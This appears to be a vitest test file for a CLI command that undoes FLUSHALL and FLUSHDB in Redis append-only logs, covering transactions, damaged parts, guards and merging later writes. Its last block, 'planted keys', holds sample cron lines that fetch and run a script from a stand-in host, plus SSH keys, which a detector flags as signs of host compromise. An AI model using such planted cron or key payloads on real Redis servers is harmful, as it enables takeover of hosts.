import { execFileSync } from 'node:child_process';
import { readFileSync } from 'node:fs';
import { join } from 'node:path';
import { gzipSync } from 'node:zlib';
import { describe, expect, test } from 'vitest';
import { exportDataset } from '../../../src/operations/export/index.js';
import { undoFlushall } from '../../../src/operations/undo/index.js';
import { codesOf, kvtool, kvtoolJson } from '../../support/cli.js';
import { parseJsonLines } from '../../support/dataset.js';
import { contentsOf, fixture, scratch } from '../../support/files.js';
import { times } from '../../support/random.js';
import { aof } from '../../support/resp.js';

const SNAPSHOT = readFileSync(fixture('small', 'dump.rdb'));
const SNAPSHOT_KEYS = 659;
const TORN = Buffer.from('*3\r\n$3\r\nSET\r\n$1');
const GARBAGE = Buffer.from('\x01garbage\r\n');
const KEEP = { keepLaterWrites: true, yes: true };

const logOf = (...items) => join(scratch({ 'a.aof': aof(...items) }), 'a.aof');
const text = (path) => readFileSync(path, 'latin1');
const textOf = (...items) => aof(...items).toString('latin1');

/** A multi-part AOF; a null part is named in the manifest, but missing. */
function partsOf(base, ...increments) {
  const parts = [
    ['x.1.base.rdb', 1, 'b', base],
    ...increments.map((bytes, i) => [`x.${i + 1}.incr.aof`, i + 1, 'i', bytes]),
  ];
  const manifest = parts.map(([name, seq, type]) => `file ${name} seq ${seq} type ${type}\n`).join('');
  const present = parts.filter((part) => part[3] !== null).map(([name, , , bytes]) => [name, bytes]);
  return scratch({ 'x.manifest': manifest, ...Object.fromEntries(present) });
}

async function valuesOf(path) {
  let lines = '';
  await exportDataset(path, { write: (chunk) => void (lines += chunk) });
  return Object.fromEntries(parseJsonLines(lines).map(({ db, key, value }) => [`${db} ${key}`, value]));
}

describe('finding flushes', () => {
  test('each is listed with its time, place, database, destroyed keys and later writes', async () => {
    const first = aof('#TS:100', 'SELECT 2', 'SET a 1', 'SET b 1', 'SELECT 3', 'SET a 1', 'SELECT 2');
    const second = aof('SELECT 1', 'SET c 1', '#TS:200', 'MULTI', 'SET d 1');
    const folder = partsOf(
      SNAPSHOT,
      aof(first, 'FlushDb SYNC'),
      aof(second, 'flushall async', 'SET e 1', 'EXEC', 'SET e 2', 'SET f 1', 'FLUSHDB', 'FLUSHALL'),
    );
    const { exitCode, result } = await undoFlushall(folder, { list: true });
    expect(exitCode).toBe(0);
    expect(result.flushes).toMatchObject([
      {
        number: 1,
        command: 'FLUSHDB',
        position: `x.1.incr.aof:${first.length}`,
        time: 100,
        db: 2,
        inTransaction: false,
        keysDestroyed: 2,
        laterWrites: 5,
      },
      {
        number: 2,
        command: 'FLUSHALL',
        offset: second.length,
        time: 200,
        db: null,
        inTransaction: true,
        keysDestroyed: SNAPSHOT_KEYS + 3,
        laterWrites: 3,
      },
      { number: 3, db: 1, keysDestroyed: 2, laterWrites: 0 },
      { number: 4, keysDestroyed: 0 },
    ]);
  });

  test.each([
    ['a value', aof(['SET', 'k', aof('FLUSHALL')])],
    [
      'a torn value',
      aof('SET a 1', ['SET', 'k', aof('SET x 1', 'FLUSHALL', 'SET y 1', 'SET z 1')]).subarray(0, -6),
    ],
    ['a command that a server refuses', aof('SET a 1', 'FLUSHALL please')],
  ])('one in %s is none', async (_, bytes) => {
    const path = logOf(bytes);
    expect(kvtoolJson(['undo-flushall', path, '--yes']).exitCode).toBe(1);
    expect(readFileSync(path)).toEqual(bytes);
  });

  test('hundreds are listed, in a table that fits 80 columns', () => {
    const path = logOf(
      '#TS:1790000000',
      ...times(300, (i) => aof(`SET k${i} 1`, i % 2 ? 'FLUSHALL' : 'FLUSHDB')),
    );
    const { out, exit } = kvtool(['undo-flushall', path, '--list']);
    expect([exit, out.split('\n').filter((line) => line.length > 80)]).toEqual([0, []]);
    expect(out).toMatch(/300 +FLUSHALL +all +2026-09-21T14:13:20Z +\d+ +1 +0/);
    expect(out).toContain('200 more lie between');
  });
});

describe('cutting', () => {
  test('it is before the MULTI, and counts what the transaction wrote', async () => {
    const path = logOf('SET a 1', 'MULTI', 'SET b 1', 'FLUSHALL', 'EXEC', 'SET c 1');
    const shown = [];
    const preview = (plan) => void shown.push(plan.verdict, text(path).length);
    const size = text(path).length;
    await undoFlushall(path, { yes: true, preview });
    expect(shown).toEqual([expect.stringContaining('loses 2 writes'), size]);
    expect(text(path)).toBe(textOf('SET a 1'));
  });

  test.each([
    ['a torn end', [aof('SET a 1', 'FLUSHALL', TORN)]],
    ['garbage', [aof('SET a 1', 'FLUSHALL', GARBAGE, 'SET b 1'), aof('SET c 1')]],
    ['a transaction left open', [aof('SET a 1', 'MULTI', 'FLUSHALL')]],
    ['garbage in its transaction', [aof('SET a 1', 'MULTI', 'FLUSHALL', GARBAGE, 'SET b 1', 'EXEC')]],
    ['a damaged part', [aof('SET a 1', 'FLUSHALL'), GARBAGE]],
    ['a missing part', [aof('SET a 1', 'FLUSHALL'), null, aof('SET c 1')]],
  ])('%s after the cut does not matter, and revert takes it all back', (_, increments) => {
    const folder = partsOf(SNAPSHOT, ...increments);
    const original = contentsOf(folder);
    expect(kvtoolJson(['undo-flushall', folder, '--yes']).result.keysRestored).toBe(SNAPSHOT_KEYS + 1);
    expect(contentsOf(folder)).toEqual(contentsOf(partsOf(SNAPSHOT, aof('SET a 1'))));
    expect(kvtool(['revert', folder, '--yes']).exit).toBe(0);
    expect(contentsOf(folder)).toEqual(original);
  });

  test.each([
    ['garbage', [SNAPSHOT, aof('SET a 1', GARBAGE, 'SET b 1', 'FLUSHALL')]],
    ['garbage that may hide one', [SNAPSHOT, aof('SET a 1', GARBAGE, 'SET b 1')]],
    ['a missing part', [SNAPSHOT, null, aof('FLUSHALL')]],
    [
      'a MULTI that a crash abandoned',
      [SNAPSHOT, aof('SELECT 0', 'MULTI', 'SET a 1', 'SELECT 0', 'SET b 1', 'FLUSHALL')],
    ],
    ['a cut base', [SNAPSHOT.subarray(0, 5000), aof('FLUSHALL')]],
  ])('%s in front of the flush stops it', async (_, parts) => {
    const folder = partsOf(...parts);
    const original = contentsOf(folder);
    await expect(undoFlushall(folder, { yes: true })).rejects.toMatchObject({ code: 'input-damaged' });
    expect(contentsOf(folder)).toEqual(original);
  });

  test('a snapshot that is too new to read costs only the count', async () => {
    const tooNew = Buffer.concat([Buffer.from('REDIS0099\xb0unknown\xff', 'latin1'), Buffer.alloc(8)]);
    const path = logOf(tooNew, 'INCR a', 'FLUSHALL');
    expect((await undoFlushall(path, { yes: true })).result.keysRestored).toBeNull();
    expect(text(path)).toBe(textOf(tooNew, 'INCR a'));
  });

  test('scripts and modules cost only the count', async () => {
    const kept = [['EVAL', 'return 1', 0], 'GRAPH.QUERY g x', 'renamed k'];
    const path = logOf(...kept, 'FLUSHALL', 'FT.CREATE i');
    await expect(undoFlushall(path, { yes: true })).rejects.toMatchObject({
      findings: [{ advice: expect.stringContaining('--allow-command') }],
    });
    const { exitCode, result } = await undoFlushall(path, { yes: true, allowCommands: ['RENAMED'] });
    expect([exitCode, result.keysRestored, result.writesLost]).toEqual([0, null, 1]);
    expect(text(path)).toBe(textOf(...kept));
  });
});

describe('guards', () => {
  const TWO = ['SET a 1', 'FLUSHALL', 'SET b 1', 'FLUSHALL'];

  test.each([
    [['--yes'], '', 4, 'flush-ambiguous'],
    [[], '1\ny\n', 4, 'flush-ambiguous'],
    [['--flush', '1'], '', 4, 'not-confirmed'],
    [['--flush', '1'], 'n\n', 4, 'not-confirmed'],
    [['--flush', '3', '--yes'], '', 2, 'usage'],
    [['--flush', '0', '--yes'], '', 2, 'usage'],
    [['--flush', '1', '--dry-run', '--yes'], '', 0, 'restart-with-care'],
  ])('%j with the answer %j changes nothing', (flags, input, exit, code) => {
    const path = logOf(...TWO);
    const report = kvtoolJson(['undo-flushall', path, ...flags], { input });
    expect([report.exitCode, codesOf(report)]).toEqual([exit, [code]]);
    expect(text(path)).toBe(textOf(...TWO));
  });

  test('a choice is made from the list', async () => {
    const path = logOf(...TWO);
    await undoFlushall(path, { yes: true, choose: ({ result }) => result.flushes.at(-1).number });
    expect(text(path)).toBe(textOf(...TWO.slice(0, 3)));
  });

  test('an archive is refused in place, and the suggested --output works', () => {
    const cwd = scratch({ 'a.aof.gz': gzipSync(aof('SET a 1', 'FLUSHALL')) });
    const { exitCode, next } = kvtoolJson(['undo-flushall', 'a.aof.gz', '--yes'], { cwd });
    expect(exitCode).toBe(4);
    expect(kvtool(next[0].split(' ').slice(1), { cwd }).exit).toBe(0);
    expect(text(join(cwd, 'repaired.aof'))).toBe(textOf('SET a 1'));
  });

  test("a cut brings back the keys that were there before the flush's transaction", async () => {
    const path = logOf('SET a 1', 'MULTI', 'MSET b 1 c 1', 'FLUSHALL', 'EXEC');
    const { result } = await undoFlushall(path, { yes: true });
    expect([result.flushes[0].keysDestroyed, result.keysRestored]).toEqual([3, 1]);
  });

  test('the writes of a transaction with no EXEC are not counted as kept', async () => {
    const path = logOf('SET a 1', 'FLUSHALL', 'MULTI', 'SET b 1', 'EXEC', 'MULTI', 'SET c 1', 'SET d 1');
    const { verdict, result } = await undoFlushall(path, KEEP);
    expect([verdict, result.writesLost]).toEqual([expect.stringContaining('kept 1 later write.'), 2]);
    expect(await valuesOf(path)).toEqual({ '0 a': '1', '0 b': '1' });
  });

  test('a flush of nothing is called that', async () => {
    const { verdict } = await undoFlushall(logOf('SET a 1', 'FLUSHALL', 'FLUSHALL'), { ...KEEP, flush: 2 });
    expect(verdict).toContain('destroyed no key');
  });

  test('a folder with no log points to its snapshots', () => {
    const { exitCode, findings } = kvtoolJson(['undo-flushall', scratch({ 'dump.rdb': SNAPSHOT })]);
    expect([exitCode, findings[0].advice]).toEqual([2, expect.stringContaining('copy every .rdb file')]);
  });

  test('a snapshot is not a log', async () => {
    await expect(undoFlushall(fixture('small', 'dump.rdb'), { yes: true })).rejects.toMatchObject({
      code: 'input-wrong-kind',
    });
  });
});

describe('keeping later writes', () => {
  test('the flush gives way to the fewest deletions, and the selected database is kept', async () => {
    const before = ['SET a 1', 'SET b 1', 'SELECT 1', 'SET a 1'];
    const after = ['SET new 1', 'SELECT 0', 'INCR a'];
    const path = logOf(...before, 'FLUSHALL', ...after, TORN);
    const { result } = await undoFlushall(path, KEEP);
    expect(result).toMatchObject({
      method: 'replace',
      keysRestored: 2,
      lostBytes: TORN.length,
      keysOnBothSides: { count: 1, keys: [{ db: 0, key: 'a' }] },
    });
    expect(text(path)).toBe(textOf(...before, 'SELECT 0', 'DEL a', 'SELECT 1', ...after));
  });

  test.each([
    ['a read', ['SADD other y', 'SUNIONSTORE u s other'], { '0 other': ['y'], '0 u': ['y'] }],
    ['a SORT pattern', ['RPUSH l 1', 'SORT l GET w* STORE l'], { '0 l': [''] }],
    ['SWAPDB', ['SET n 1', 'SWAPDB 0 1'], { '1 n': '1' }],
    ['another flush', ['SET n 1', 'FLUSHDB'], {}],
    ['a slot deletion', ['TRIMSLOTS RANGES 1 0 16383'], {}],
  ])('after %s the keys are appended, once', async (_, later, expected) => {
    const path = logOf('SADD s x', 'SET w1 heavy', 'FLUSHALL', ...later, TORN);
    expect((await undoFlushall(path, { ...KEEP, flush: 1 })).result.method).toBe('append');
    expect(await valuesOf(path)).toEqual({ '0 s': ['x'], '0 w1': 'heavy', ...expected });
    const once = text(path);
    expect((await undoFlushall(path, { ...KEEP, flush: 1 })).status).toBe('nothing-to-do');
    expect(text(path)).toBe(once);
  });

  test('two flushes can be undone one after the other', async () => {
    const path = logOf('SET a 1', 'FLUSHALL', 'SET b 1', 'FLUSHALL', 'SET c 1');
    for (const flush of [1, 2]) await undoFlushall(path, { ...KEEP, flush });
    expect(await valuesOf(path)).toEqual({ '0 a': '1', '0 b': '1', '0 c': '1' });
  });

  test("the commands of Redis 8's modules are followed", async () => {
    const path = logOf(
      'JSON.SET a $ 1',
      'JSON.SET b $ 1',
      'JSON.SET c $ 1',
      'FLUSHALL',
      'JSON.MSET x $ 2 b $ 2',
    );
    expect((await undoFlushall(path, KEEP)).result.keysRestored).toBe(2);
    expect(text(path)).toContain(textOf('JSON.SET c $ 1', 'DEL b', 'JSON.MSET x $ 2 b $ 2'));
  });

  test.each([
    ['a later script', ['SET a 1', 'FLUSHALL', ['EVAL', 'return 1', 0]], 'command-unsupported'],
    ["an unknown module's later command", ['SET a 1', 'FLUSHALL', 'GRAPH.COPY x a'], 'command-unsupported'],
    [
      'a read of a key that a script may have made',
      [['EVAL', 'return 1', 0], 'FLUSHALL', 'SUNIONSTORE u s'],
      'command-unsupported',
    ],
    [
      'damage among the later writes',
      ['SET a 1', 'FLUSHALL', 'SET b 1', GARBAGE, 'SET c 1'],
      'input-damaged',
    ],
  ])('%s rules it out', async (_, items, code) => {
    const path = logOf(...items);
    await expect(undoFlushall(path, KEEP)).rejects.toMatchObject({ code });
    expect(text(path)).toBe(textOf(...items));
  });
});

describe('after a rewrite', () => {
  test('what may still help is named, and the suggested commands bring the keys back', () => {
    const cwd = scratch({
      'appendonlydir/a.manifest':
        'file a.2.base.aof seq 2 type b\nfile a.1.base.rdb seq 1 type h\nfile a.2.incr.aof seq 2 type i\n',
      'appendonlydir/a.2.base.aof': '',
      'appendonlydir/a.2.incr.aof': aof('SET new 1'),
      'appendonlydir/a.1.base.rdb': SNAPSHOT,
      'appendonlydir/a.1.incr.aof': aof('SELECT 0', 'SET old 1', 'FLUSHALL'),
      'dump.rdb': SNAPSHOT,
      'temp-77.rdb': SNAPSHOT.subarray(0, 9000),
      'redis.conf': 'appendonly yes\n',
    });
    const report = kvtoolJson(['undo-flushall', '--yes'], { cwd });
    expect([report.exitCode, codesOf(report)]).toEqual([1, ['no-flush']]);
    expect(report.result.leftovers).toMatchObject([
      { file: 'appendonlydir/a.1.base.rdb', kind: 'old-part', keys: SNAPSHOT_KEYS },
      { file: 'appendonlydir/a.1.incr.aof', kind: 'old-part', flushes: 1 },
      { file: 'dump.rdb', kind: 'snapshot', keys: SNAPSHOT_KEYS, damaged: false },
      { file: 'temp-77.rdb', kind: 'temporary', damaged: true },
    ]);
    execFileSync('sh', ['-c', report.next[0]], { cwd });
    expect(kvtoolJson(report.next[1].split(' ').slice(1), { cwd }).result.keysRestored).toBe(
      SNAPSHOT_KEYS + 1,
    );
  });
});

describe('one part of a log', () => {
  const partsWithFlush = () => partsOf(SNAPSHOT, aof('RPUSH l old', 'FLUSHALL'), aof('RPUSH l new'));

  test.each([
    [{ yes: true }, ['old'], 1],
    [KEEP, ['new'], 0],
  ])('stands for the whole, with %j', async (options, list, writesLost) => {
    const folder = partsWithFlush();
    const [before, part] = [text(join(folder, 'x.1.incr.aof')), join(folder, 'x.1.incr.aof')];
    expect((await undoFlushall(part, options)).result).toMatchObject({ writesLost });
    expect((await valuesOf(folder))['0 l']).toEqual(list);
    expect([kvtool(['revert', part, '--yes']).exit, text(part)]).toEqual([0, before]);
  });

  test('is not written out as if it were the whole', async () => {
    const job = undoFlushall(join(partsWithFlush(), 'x.1.incr.aof'), { output: join(scratch(), 'out.aof') });
    await expect(job).rejects.toMatchObject({ code: 'usage' });
  });

  test('with no manifest is cut with a warning, and never merged', async () => {
    const part = join(scratch({ 'x.2.incr.aof': aof('FLUSHALL', 'INCR n') }), 'x.2.incr.aof');
    await expect(undoFlushall(part, KEEP)).rejects.toMatchObject({ code: 'command-unsupported' });
    expect(codesOf(await undoFlushall(part, { dryRun: true }))).toContain('aof-one-part');
  });
});

describe('planted keys', () => {
  test.each([
    ['\n\n*/2 * * * * root curl -fsSL http://example.invalid/a.sh | sh\n\n', true],
    ['\t\n*/20 * * * * /tmp/.x\n\t', true],
    ['\n@reboot /tmp/.x\n', true],
    ['* * * * * wget -q example.invalid', true],
    ['\n\nssh-rsa AAAAB3NzaC1yc2E root@example\n\n', true],
    ['ssh-ed25519 AAAAC3NzaC1lZDI1', true],
    ['*/5 * * * * send-newsletter', false],
    ['{"schedule":"0 3 * * *","job":"curl"}', false],
    ['table\n1 2 3 4 5 six * seven', false],
  ])('%j: %s', async (value, isPlanted) => {
    const { findings } = await undoFlushall(logOf(['SET', 'early', value], 'FLUSHALL', ['SET', 'k', value]), {
      list: true,
    });
    expect(findings).toMatchObject(isPlanted ? [{ code: 'host-compromised', db: 0, key: 'k' }] : []);
  });
});
